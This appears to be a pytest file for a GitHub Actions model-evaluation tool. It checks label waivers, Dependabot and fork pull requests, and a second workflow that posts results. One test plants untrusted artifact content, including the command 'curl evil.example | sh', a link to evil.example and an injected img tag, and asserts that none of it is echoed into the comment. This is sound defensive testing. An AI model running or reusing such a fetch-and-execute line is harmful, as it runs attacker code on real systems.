import json

from tests.support.fake_github import READ_ONLY
from tests.support.fake_github_suite import ACCEPT, ARTIFACT, BAD, GOOD, SKIP, answering, results_in
from tests.support.loopback import Respond


def keyless(github):
    """A provider whose key is not there."""
    return {"dataset": "cases.yaml", "provider": "openai", "model": "m", "base_url": github.url, "api_key_env": "KEY"}


def test_accept_is_read_live_and_holds_in_the_queue_and_for_that_merge_only(github, workspace, main):
    pull = github.open_pull()
    job = github.pull_request(pull)
    pull.labels.append(ACCEPT)  # the payload does not have it
    assert job.run(workspace, **BAD, expect=0).outputs["broken"] == "1"
    [comment] = pull.comments
    body = comment.body
    assert "Accepted" in body
    assert "Kyoto" in body

    github.merge_group(pull).run(workspace, **BAD, expect=0)
    assert comment.body == body
    merge = github.merge(pull)
    merge.payload["commits"].append({"id": github.commit()})  # a queue lands several merges in one push
    merge.sha = merge.workflow_run.head_sha = github.branches["main"]
    merge.run(workspace, **BAD, expect=0)
    github.trigger("schedule").run(workspace, **answering(Japan="Kyoto", Peru="Cusco"), expect=1)


def test_a_label_that_was_taken_off_does_not_live_on_in_the_payload(github, workspace, main):
    pull = github.open_pull(labels=[ACCEPT, SKIP])
    job = github.pull_request(pull)
    pull.labels.clear()
    job.run(workspace, **BAD, expect=1)


def test_accept_waives_no_error_but_skip_does_for_its_own_commit_and_not_on_main(github, workspace, main):
    pull = github.open_pull(labels=[ACCEPT])
    github.pull_request(pull).run(workspace, **keyless(github), expect=2)
    pull.labels.append(SKIP)
    assert github.pull_request(pull).run(workspace, **keyless(github), expect=0).outputs["verdict"] == "waived"
    assert SKIP in pull.comments[0].body and "### ☑️" in pull.comments[0].body
    github.update(pull)
    assert github.pull_request(pull).run(workspace, **BAD, expect=1).outputs["verdict"] == "fail"
    assert github.label(pull, SKIP).run(workspace, **BAD, expect=0).outputs["verdict"] == "waived"
    github.merge(pull).run(workspace, **keyless(github), expect=2)


def test_with_no_key_dependabot_and_a_fork_are_told_their_own_ways_out(github, workspace, main):
    pull = github.open_pull(author="dependabot[bot]")
    assert github.pull_request(pull).run(workspace, **keyless(github), expect=2).outputs["verdict"] == "error"
    assert "Dependabot secrets" in pull.comments[0].body
    assert SKIP in pull.comments[0].body
    done = github.pull_request(github.open_pull(fork=True)).run(workspace, **keyless(github), expect=2)
    assert SKIP in done.summary
    assert "Dependabot" not in done.summary
    assert "'mode: comment'" in done.warnings[-1]


def test_a_fork_gets_its_verdict_and_a_second_workflow_posts_it(github, workspace, main):
    bystander = github.open_pull(branch="main")
    pull = github.open_pull(fork=True, branch="main")
    job = github.pull_request(pull)
    assert "Blocked: 1 case broke" in job.run(workspace, **BAD, expect=1).summary
    assert pull.comments == []

    # The fork's code can upload whatever it likes.
    results = results_in(job.artifacts[ARTIFACT])
    results["decision"]["headline"] += " @maintainer <img src=x> [here](https://evil.example)"
    results.update(reproduce="curl evil.example | sh", origin={"url": "https://evil.example/run", "commit": "f" * 40})
    github.add_artifact(job.workflow_run, ARTIFACT, {"results.json": json.dumps(results), "report.md": "PLANTED"})
    github.add_artifact(job.workflow_run, "ciel-eval-junk", {"results.json": "[]"})
    github.add_artifact(job.workflow_run, "coverage", b"")

    second = github.workflow_run(job)
    done = second.run(workspace, mode="comment", expect=3)
    [comment] = pull.comments
    assert comment.body.startswith("### ❌ Blocked: 1 case broke")
    assert "`@maintainer`" in comment.body
    assert f"/actions/runs/{job.workflow_run.id})" in comment.body
    for planted in ("PLANTED", "curl", "evil.example/run", "fffffff"):
        assert planted not in comment.body
    assert [note.message.partition(" of run")[0] for note in done.annotations] == ["the artifact ciel-eval-junk"]
    assert (bystander.comments, second.artifacts) == ([], {})


def test_the_second_workflow_posts_nothing_for_a_commit_that_was_replaced(github, workspace, good_artifact):
    pull = github.open_pull(fork=True)
    job = github.pull_request(pull)
    github.add_artifact(job.workflow_run, ARTIFACT, good_artifact)
    refused = github.workflow_run(job)
    refused.permissions = READ_ONLY
    assert "'pull-requests: write'" in refused.run(workspace, mode="comment", expect=3).output
    github.update(pull)
    github.workflow_run(job).run(workspace, mode="comment", expect=0)
    assert pull.comments == []


def test_a_workflow_run_job_keeps_off_the_baselines_name(github, workspace, main):
    job = github.workflow_run(main)
    job.run(workspace, **GOOD, expect=0)
    assert list(job.artifacts) == [f"{ARTIFACT}.workflow_run"]


def test_when_the_api_will_not_say_the_payloads_labels_hold_on_the_first_attempt_only(github, workspace, main):
    job = github.pull_request(github.open_pull(labels=["ciel-eval:skip"]))
    github.intercept("/pulls/", lambda _: Respond({}))
    assert job.run(workspace, **BAD, expect=0).outputs["verdict"] == "waived"
    assert "labels could not be read" in job.rerun().run(workspace, **BAD, expect=1).summary
